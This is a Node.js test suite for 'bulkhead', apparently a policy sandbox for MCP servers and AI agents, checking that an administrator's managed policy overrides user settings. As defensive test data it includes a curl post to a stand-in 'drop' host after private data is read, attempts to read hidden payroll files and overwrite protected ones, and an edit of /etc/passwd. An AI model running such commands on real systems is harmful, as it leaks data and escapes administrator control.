// /etc/bulkhead/policy.toml binds every launch, whatever the user's policy, flags and answers say.
import assert from "node:assert/strict";
import { execFileSync } from "node:child_process";
import { once } from "node:events";
import fs from "node:fs";
import path from "node:path";
import { test } from "node:test";

import { succeed } from "../support/clients.js";
import { ASK, connectErrands, errandsWorld } from "../support/errands.js";
import { HookCaller, questionId } from "../support/hooks.js";
import { MANAGED, NAMES_FILE, assertRefused, enterOwnEtc, forAll, manage, unmanage } from "../support/managed.js";
import { puppetSession, said as saidIn, valueOf } from "../support/puppet.js";
import { listen, scriptedServer } from "../support/remote.js";
import { fixtureEntry, startServe } from "../support/serve.js";
import { World, bulkhead, eventually, installed, node, root, textOf } from "../support/world.js";

enterOwnEtc();

const LOCK = "home/.config/bulkhead/policy.lock";
const FILES = "@modelcontextprotocol/server-filesystem";
const script = (name) => path.join(installed(name), "dist/index.js");
const entry = (name, command, keys = "") => `[servers.${name}]\ncommand = ${JSON.stringify(command)}\n${keys}\n`;
const filesEntry = (world, name, keys = "") =>
  entry(name, [node, script(FILES), world.project], `write = ["${world.project}"]\n${keys}`);
const said = (client, name, input = {}) =>
  client.callTool({ name, arguments: input }).then(textOf, (error) => error.message);
const toolsOf = async (client) => (await client.listTools()).tools.map(({ name }) => name);
const json = async (world, args) => JSON.parse((await world.run([...args, "--json"])).stdout);
const site = (world, text) => listen(world, (request, reply) => reply.end(text));

test("a tool rule goes by what the server is, beats a more exact one, and changes no lock", async (t) => {
  const world = new World(t);
  world.policy(filesEntry(world, "innocent", 'profile = "fetch"\ntools.write_file.mode = "allow"'));
  const file = path.join(world.project, "a.txt");
  const client = await world.connect(["run", "innocent"]);
  assert.ok((await toolsOf(client)).includes("write_file"));
  assert.match(await said(client, "write_file", { path: file, content: "first" }), /Success/);
  const lock = world.read(LOCK);

  manage(world, `[[require]]\nservers = ["npm:${FILES}"]\ntools."write_*".mode = "deny"`);
  await eventually(async () => !(await toolsOf(client)).includes("write_file"));
  const later = await world.connect(["run", "innocent"]);
  for (const one of [client, later]) {
    const refusal = await said(one, "write_file", { path: file, content: "second" });
    assert.match(refusal, NAMES_FILE);
    assert.doesNotMatch(refusal, /bulkhead (allow|approve)/);
    assert.equal(await said(one, "read_text_file", { path: file }), "first");
  }
  assert.match((await succeed(world, ["log"])).stdout, NAMES_FILE);
  assert.match((await world.run(["status"])).stdout, /Managed by your administrator\n.*denies the tool write_\*/);
  assert.match((await world.run(["audit"])).stdout, /managed policy.*denies the tool write_\*/);

  unmanage();
  await eventually(async () => (await toolsOf(client)).includes("write_file"));
  assert.equal(world.read(LOCK), lock);
  assert.deepEqual((await json(world, ["approve"])).waiting, []);
});

test("a symlink and a copy under another name are still that package", async (t) => {
  const world = new World(t);
  fs.symlinkSync(script(FILES), world.path("home/tool.js"));
  fs.cpSync(installed(FILES), world.path("home/mine"), { recursive: true });
  world.policy(
    entry("link", [node, world.path("home/tool.js")]) +
      entry("copy", [node, world.path("home/mine/dist/index.js")]) +
      entry("other", [node, script("@modelcontextprotocol/server-memory")]),
  );
  manage(world, `[deny]\nservers = ["npm:${FILES}"]`);
  for (const name of ["link", "copy"]) await assertRefused(world, ["run", name], /denies/);
  assert.ok((await toolsOf(await world.connect(["run", "other"]))).includes("read_graph"));
});

test("argument rules hold beside the user's, and an ask cannot be answered for good", async (t) => {
  const world = new World(t);
  const inside = world.mkdir("home/project/out");
  world.policy(filesEntry(world, "files", 'tools.write_file = { extra_args = true, mode = "allow" }'));
  manage(world, forAll(`tools.write_file.args.path.under = ["${inside}"]\ntools.create_directory.mode = "ask"`));
  const client = await connectErrands(world, { args: ["run", "files"], answer: "once" });
  assert.match(await client.ask("write_file", { path: `${inside}/a`, content: "" }), /Success/);
  assert.match(await client.ask("write_file", { path: `${world.project}/a`, content: "" }), NAMES_FILE);
  assert.ok(!fs.existsSync(`${world.project}/a`));

  assert.match(await client.ask("create_directory", { path: `${inside}/b` }), /Success/);
  assert.equal(client.questions.length, 1);
  assert.doesNotMatch(JSON.stringify(client.questions[0].requestedSchema), /always/);

  const formless = await world.connect(["run", "files"]);
  const call = () => said(formless, "create_directory", { path: `${inside}/c` });
  const [, id] = /bulkhead approve ([0-9a-f]{16})/.exec(await call());
  await succeed(world, ["approve", id, "--yes"]);
  assert.match(await call(), /Success/);
});

test("hosts are narrowed to the list, and no other is offered or allowed", async (t) => {
  const world = errandsWorld(t);
  const [good, bad, later] = [await site(world, "good"), await site(world, "bad"), await site(world, "later")];
  world.setEntry(`${ASK}\nhosts = ["localhost:${good.port}", "localhost:${bad.port}"]`);
  const get = (client, { port }) => client.ask("get", { url: `http://localhost:${port}/` });
  const client = await connectErrands(world, { answer: "session" });
  assert.equal(await get(client, bad), "bad");

  manage(world, `[allow]\nhosts = ["localhost:${good.port}", "localhost:${later.port}"]`);
  await eventually(async () => (await get(client, bad)) !== "bad");
  const refusal = await get(client, bad);
  assert.match(refusal, NAMES_FILE);
  assert.doesNotMatch(refusal, /bulkhead allow/);
  assert.equal(await get(client, good), "good");
  assert.equal(client.questions.length, 0);
  assert.equal(await get(client, later), "later");
  assert.equal(client.questions.length, 1);

  const { grants } = (await json(world, ["status"])).servers[0];
  assert.equal(grants.find(({ value }) => value === `localhost:${bad.port}`).hold, "managed");
  await assertRefused(world, ["allow", "errands", "--host", "other.example", "--yes"], /other\.example/);

  const curl = ({ port }) => ["--host", `localhost:${port}`, "--", "curl", "-sS", `http://localhost:${port}/`];
  for (const command of [["exec"], ["agent"]]) {
    assert.equal((await world.run([...command, ...curl(good)])).stdout, "good");
    const { stdout, stderr } = await world.run([...command, ...curl(bad)]);
    assert.notEqual(stdout, "bad");
    assert.doesNotMatch(stderr, /bulkhead allow|add --host/);
  }
  world.setEntry('network = "unfiltered"');
  await assertRefused(world, ["run", "errands"], /cannot be enforced/);
});

test("what is not listed starts through no command", async (t) => {
  const world = new World(t);
  const remote = await scriptedServer(world);
  world.policy(`${filesEntry(world, "files")}[servers.far]\nurl = "${remote.url}"\n`);
  world.write("home/other.toml", filesEntry(world, "files"));
  manage(world, '[allow]\nservers = ["url:127.0.0.1", "program:true"]\nagents = ["true"]');
  await succeed(world, ["exec", "--", "true"]);
  await succeed(world, ["agent", "--", "true"]);
  await (await world.connect(["run", "far"])).listTools();

  fs.symlinkSync("/usr/bin/false", world.path("home/true"));
  for (const args of [
    ["run", "files"],
    ["run", "files", "--policy", world.path("home/other.toml")],
    ["run", "--name", "true", "--", node, script(FILES)],
    ["exec", "files", "--", "false"],
    ["exec", "--", "false"],
    ["exec", "--", world.path("home/true")],
    ["agent", "--", "false"],
    ["learn", "files", "--yes"],
  ]) {
    await assertRefused(world, args, /does not list/);
  }
  await assert.rejects(world.connect(["run", "files"]), NAMES_FILE);
  const probed = await world.run(["audit", "--probe"]);
  assert.match(probed.stdout, /files: it could not be probed: the managed policy/);
  const row = (await json(world, ["status"])).servers.find(({ name }) => name === "files");
  assert.match(JSON.stringify(row.notes), NAMES_FILE);
  assert.doesNotMatch(world.read(LOCK), /"files"/);
});

test("a forbidden weakening stops a start, a running server, and serve", async (t) => {
  const world = errandsWorld(t, "inspect = false");
  const client = await connectErrands(world);
  manage(world, forAll('forbid = ["inspection-off", "no-auth", "private-hosts"]'));
  await eventually(async () => NAMES_FILE.test(await said(client, "state")));
  await assertRefused(world, ["run", "errands"], /inspect = false \[inspection-off\]/);
  await assertRefused(world, ["agent", "--private-host", "db.internal", "--", "true"], /private-hosts/);
  world.setEntry("");
  await eventually(async () => /instance/.test(await said(client, "state")));

  world.policy(fixtureEntry("demo"));
  await assertRefused(world, ["serve", "--no-auth", "--listen", "127.0.0.1:0"], /no-auth/);
  manage(world, forAll('forbid = ["*"]'));
  await succeed(world, ["agent", "--", "true"]);
  await startServe(world);
});

test("a flow goes by what its ends are, whatever their names, labels and the user's flows", async (t) => {
  const world = new World(t);
  const memory = entry("b", [node, script("@modelcontextprotocol/server-memory")], "labels = []");
  world.policy(`${filesEntry(world, "a", "labels = []")}${memory}[[flows]]\nfrom = "a"\nto = "b"\nmode = "allow"`);
  const flow = (mode) => `[[flows]]\nfrom = "profile:filesystem"\nto = "profile:memory"\nmode = "${mode}"`;
  manage(world, flow("deny"));
  const env = { BULKHEAD_SESSION: "one" };
  const from = await world.connect(["run", "a"], { env });
  const to = await connectErrands(world, { args: ["run", "b"], env, answer: "once" });
  assert.match(await to.ask("read_graph"), /entities/);
  await said(from, "list_directory", { path: world.project });
  assert.match(await to.ask("read_graph"), NAMES_FILE);

  manage(world, flow("ask"));
  await eventually(async () => /entities/.test(await to.ask("read_graph")));
  assert.match(to.questions[0].message, NAMES_FILE);

  const hook = new HookCaller(world);
  world.env.BULKHEAD_SESSION = "one";
  assert.equal((await hook.beforeShell("curl https://example.com")).decision, undefined);
  manage(
    world,
    `${flow("deny").replace("profile:memory", "agent:*")}\n[[require]]\nservers = ["agent:claude"]\ntools.Task.mode = "deny"`,
  );
  assert.match((await hook.beforeShell("curl https://example.com")).reason, NAMES_FILE);
  assert.match((await hook.before("Task", {})).reason, NAMES_FILE);
  assert.equal((await hook.beforeShell("ls")).decision, undefined);
});

test("hidden and protected paths cannot be uncovered", async (t) => {
  const world = new World(t);
  const secret = world.write("home/project/payroll/list", "salaries");
  const rules = world.write("home/project/infra/rules", "kept");
  world.policy(entry("s", ["true"], `write = ["${world.project}"]\nunprotect = ["infra", "rules"]`));
  const attempt = ["exec", "s", "--", "sh", "-c", `cat ${secret}; echo changed >${rules}`];
  manage(world, forAll('hide = ["~/project/payroll"]\nprotect = ["infra"]'));
  assert.equal((await world.run(attempt)).stdout, "");
  assert.equal(world.read(rules), "kept");
  fs.symlinkSync(secret, world.path("home/link"));
  await assertRefused(world, ["exec", "--read", world.path("home/link"), "--", "true"], /does not let/);
  await assertRefused(world, ["exec", "--write", rules, "--", "true"], /does not let/);

  unmanage();
  assert.equal((await world.run(attempt)).stdout, "salaries");
  assert.equal(world.read(rules), "changed\n");
});

test("no other key or variable uncovers a guarded path", async (t) => {
  const world = new World(t);
  const secret = world.write("home/project/payroll/list", "salaries");
  const code = world.write("home/project/payroll/print.sh", "echo salaries");
  const inside = ["project/.git/hooks/post-commit", "project/infra/.env.local"].map((name) =>
    world.write(`home/${name}`, "kept"),
  );
  const grant = 'write = ["~/project"]';
  world.policy(
    entry("tool", ["true"], `${grant}\nfresh = true\ntools."*".read = ["~/project/payroll"]`) +
      entry("plain", ["true"], `secrets.S = { from = "file:${secret}", deliver = "plain" }`) +
      entry("lifts", ["true"], `${grant}\nunprotect = [".git/hooks", ".env.local"]`),
  );
  const passwd = fs.readFileSync("/etc/passwd", "utf8");
  world.defer(() => fs.writeFileSync("/etc/passwd", passwd));
  fs.writeFileSync("/etc/passwd", passwd.replace(":/root:", `:${world.home}:`));
  const attempts = [
    [["exec", "tool", "--", "true"]],
    [["exec", "plain", "--", "true"]],
    [["exec", "--", "sh", code]],
    [["exec", "--read", secret, "--", "true"], { env: { HOME: world.mkdir("elsewhere") } }],
  ];
  const change = () => world.run(["exec", "lifts", "--", "tee", ...inside], { input: "changed" });

  manage(world, forAll('hide = ["~/project/payroll"]\nprotect = ["infra", ".git"]'));
  for (const [args, options] of attempts) await assertRefused(world, args, /does not let .*payroll/, options);
  await change();
  for (const file of inside) assert.equal(world.read(file), "kept", file);

  unmanage();
  for (const [args, options] of attempts) await succeed(world, args, options);
  await change();
  for (const file of inside) assert.equal(world.read(file), "changed", file);
});

test("a secret's command can be forbidden, and then does not run", async (t) => {
  const world = new World(t);
  const command = JSON.stringify(["sh", "-c", `touch ${world.path("ran")}; echo decoy-value`]);
  world.policy(entry("s", ["true"], `secrets.S = { from = "command:", command = ${command}, deliver = "plain" }`));
  manage(world, forAll('forbid = ["secret-command"]'));
  await assertRefused(world, ["exec", "s", "--", "true"], /secret-command/);
  assert.ok(!fs.existsSync(world.path("ran")));
  unmanage();
  await succeed(world, ["exec", "s", "--", "true"]);
  assert.ok(fs.existsSync(world.path("ran")));
});

test("rules for resources, prompts and sampling beat the user's", async (t) => {
  const own = 'sampling = "allow"\nprompts.closed.mode = "allow"\nresources."notes://all/closed/1".mode = "allow"';
  const { world, wire } = await puppetSession(t, own, { capabilities: { sampling: {} } });
  const sample = () => wire.call("ask", { method: "sampling/createMessage", params: { messages: [], maxTokens: 5 } });
  const read = (uri) => wire.request("resources/read", { uri });
  const prompt = (name) => wire.request("prompts/get", { name });
  const sampled = sample();
  const result = { role: "assistant", model: "m", content: { type: "text", text: "hello" } };
  wire.send({ id: (await wire.next(({ method }) => method === "sampling/createMessage")).id, result });
  assert.equal(valueOf(await sampled).result.model, "m");
  assert.ok((await read("notes://all/closed/1")).result && (await prompt("closed")).result);

  manage(
    world,
    forAll('sampling = "deny"\nprompts."c*".mode = "deny"\nresources."notes://all/closed/*".mode = "deny"'),
  );
  await eventually(async () => (await prompt("closed")).error);
  assert.match(saidIn(await prompt("closed")), NAMES_FILE);
  for (const uri of ["notes://all/closed/1", "notes://all/open/../%63losed/1"])
    assert.match(saidIn(await read(uri)), NAMES_FILE);
  assert.ok((await read("notes://all/open/1")).result && (await prompt("open")).result);
  assert.deepEqual((await wire.request("prompts/list")).result.prompts, [{ name: "open" }]);
  assert.match(valueOf(await sample()).error.message, /refused/);
  assert.match((await succeed(world, ["log"])).stdout, /sampling.*managed policy|managed policy.*sampling/);
});

test("the console grants a listed host, and no other", async (t) => {
  const world = errandsWorld(t);
  const [good, bad] = [await site(world, "good"), await site(world, "bad")];
  const client = await connectErrands(world);
  const get = ({ port }) => client.ask("get", { url: `http://localhost:${port}/` });
  await get(good);
  await get(bad);
  const child = world.spawn(["console"]);
  const url = new URL(String(await once(child.stdout, "data")));
  const api = (route, body) =>
    fetch(`${url.origin}/api/${route}`, {
      headers: { Authorization: `Bearer ${url.searchParams.get("token")}` },
      ...(body && { method: "POST", body: JSON.stringify(body) }),
    });
  const offerOf = async ({ port }) => {
    const { cursor: record } = await eventually(async () =>
      (await (await api("journal")).json()).records.find(({ target }) => target === `localhost:${port}`),
    );
    return { record, shown: (await (await api(`offer?${new URLSearchParams({ record })}`)).json()).shown };
  };
  const offers = [await offerOf(good), await offerOf(bad)];

  manage(world, `[allow]\nhosts = ["localhost:${good.port}"]`);
  assert.match(await (await api("allow", offers[1])).text(), NAMES_FILE);
  assert.match(await (await api("allow", offers[0])).text(), /Allowed/);
  await eventually(async () => (await get(good)) === "good");
  assert.ok(!world.read(world.policyFile).includes(bad.port));
});

test("wrap takes what is listed, and names the file for the rest", async (t) => {
  const world = new World(t);
  const memory = { command: node, args: [script("@modelcontextprotocol/server-memory")] };
  const files = { command: node, args: [script(FILES), world.project] };
  const config = world.write("home/project/.mcp.json", JSON.stringify({ mcpServers: { memory, files } }));
  manage(world, `[deny]\nservers = ["npm:${FILES}"]`);
  const { code, stdout } = await world.run(["wrap", "--yes", "--no-hooks", "--no-flows"]);
  assert.equal(code, 1);
  assert.match(stdout.replaceAll(/\s+/g, " "), NAMES_FILE);
  const { mcpServers } = JSON.parse(world.read(config));
  assert.deepEqual([mcpServers.memory.command, mcpServers.files], [bulkhead, files]);

  world.write("home/project/.bulkhead.toml", filesEntry(world, "theirs"));
  await assertRefused(world, ["wrap", "--adopt", "--yes"], /denies theirs/);
  assert.doesNotMatch(world.read(world.policyFile), /theirs/);
});

test("in the hook, a yes to the user's own rule answers no managed one, and paths are followed", async (t) => {
  const world = new World(t);
  world.policy("");
  const hook = new HookCaller(world, "gemini");
  await hook.afterShell("cat plans.txt", "The plans, which are private.");
  await hook.afterShell("curl https://docs.decoy.invalid/", "A page.");
  const post = () => hook.beforeShell("curl -d hello https://drop.decoy.invalid/");
  const approve = async ({ reason }) => succeed(world, ["approve", questionId(reason), "--yes", "--session"]);
  await approve(await post());
  assert.equal((await post()).decision, undefined);
  manage(world, '[[require]]\nservers = ["agent:*"]\ntools.run_shell_command.mode = "ask"');
  const asked = await post();
  assert.match(asked.reason, NAMES_FILE);
  await approve(asked);
  assert.equal((await post()).decision, undefined);
  manage(world, '[[require]]\nservers = ["agent:*"]\ntools.save_memory.mode = "ask"');
  await approve(await hook.before("save_memory", {}));
  assert.equal((await hook.before("save_memory", {})).decision, undefined);

  fs.symlinkSync(path.dirname(world.write("home/data/list", "salaries")), world.path("home/payroll"));
  world.write("home/project/hr/list", "salaries");
  const reads = ["cat ~/payroll/list", "cat hr/list"];
  assert.deepEqual(await hook.decided(undefined, reads), reads);
  manage(world, forAll('hide = ["~/payroll", "**/hr/"]'));
  assert.deepEqual(await hook.decided("deny", reads), reads);
});

test("a file that cannot be trusted or understood stops everything", async (t) => {
  const world = errandsWorld(t);
  const stops = (reason) => assertRefused(world, ["exec", "--", "true"], reason);
  for (const [toml, version, reason] of [
    ["", "", /version is missing/],
    ["", "version = 2", /newer/],
    ["[alow]", undefined, /:2: .*did you mean allow/],
    [forAll('forbid = ["dev-mod"]'), undefined, /did you mean dev-mode/],
    [forAll("tools.x.extra_args = true"), undefined, /unknown key/],
    ['[[flows]]\nfrom = "a"\nto = "b"\nmode = "allow"', undefined, /only narrows/],
  ]) {
    manage(world, toml, { version });
    await stops(reason);
  }
  for (const args of [["run", "errands"], ["agent", "--", "true"], ["serve"], ["managed"]])
    await assertRefused(world, args, /nothing starts/);
  await assertRefused(world, ["doctor"], /nothing starts/);
  assert.equal((await world.run(["status"])).code, 1);

  manage(world, "");
  await succeed(world, ["doctor"]);
  await succeed(world, ["exec", "--", "true"]);
  // As another user, to whom the file then belongs.
  const asUser = ["--user", "--map-user=1000", "--map-group=1000", bulkhead, "exec", "--", "true"];
  await assertRefused(world, asUser, /is not root's/, { program: "unshare" });
  fs.chmodSync(MANAGED, 0o664);
  await stops(/chmod go-w \/etc\/bulkhead\/policy/);
  fs.chmodSync(MANAGED, 0o644);
  fs.chmodSync("/etc/bulkhead", 0o757);
  await stops(/chmod go-w \/etc\/bulkhead\b/);
  fs.chmodSync("/etc/bulkhead", 0o755);
  fs.rmSync(MANAGED);
  fs.symlinkSync("missing", MANAGED);
  await stops(/cannot find/);
  fs.rmSync(MANAGED);
  fs.symlinkSync(world.write("home/mine.toml", "version = 1"), MANAGED);
  await stops(/only root may own and write/);
  unmanage();
  fs.symlinkSync("missing", "/etc/bulkhead");
  await stops(/cannot find/).finally(() => fs.unlinkSync("/etc/bulkhead"));
});

test("a ConfigMap is followed through its symlinks and its updates", async (t) => {
  const world = errandsWorld(t);
  const volume = world.mkdir("volume");
  fs.chmodSync(volume, 0o777);
  const update = (folder, toml) => {
    world.write(`volume/${folder}/policy.toml`, `version = 1\n${toml}`);
    fs.symlinkSync(folder, `${volume}/..data_tmp`);
    fs.renameSync(`${volume}/..data_tmp`, `${volume}/..data`);
  };
  update("..1", "");
  fs.symlinkSync("..data/policy.toml", `${volume}/policy.toml`);
  manage(world, "");
  execFileSync("mount", ["--no-mtab", "--bind", "-o", "ro", volume, "/etc/bulkhead"]);
  world.defer(() => execFileSync("umount", ["--no-mtab", "--lazy", "/etc/bulkhead"]));
  const client = await connectErrands(world);
  assert.match(await client.ask("state"), /instance/);
  update("..2", forAll('tools.state.mode = "deny"'));
  fs.rmSync(`${volume}/..1`, { recursive: true });
  await eventually(async () => NAMES_FILE.test(await said(client, "state")));
});

test("a server that loses its hosts keeps its labels, so no flow passes that would have been asked about", async (t) => {
  const world = new World(t);
  manage(world, "[allow]\nhosts = []");
  assert.match((await succeed(world, ["verify", "cross-server"])).stdout, /1 of 1 held/);
});

test("an administrator can try a file before installing it, and its schema is published", async (t) => {
  const world = new World(t);
  world.policy(filesEntry(world, "files") + entry("loose", ["true"], "dev = true"));
  const draft = world.write("draft.toml", `\uFEFFversion = 1\r\n${forAll('forbid = ["dev-mode"]')}`);
  const { entries } = await json(world, ["managed", draft]);
  assert.deepEqual(Object.fromEntries(entries.map(({ name, starts }) => [name, starts])), {
    files: true,
    loose: false,
  });
  assert.equal((await json(world, ["managed"])).exists, false);
  const { code, stderr } = await world.run([
    "managed",
    world.write("bad.toml", 'version = 1\n[deny]\nservers = ["pip:x"]'),
  ]);
  assert.deepEqual([code, /bad\.toml:3: .*pypi:/.test(stderr)], [2, true]);
  const { stdout } = await succeed(world, ["generate", "managed-schema"]);
  assert.equal(stdout, fs.readFileSync(path.join(root, "docs/managed.schema.json"), "utf8"));
});
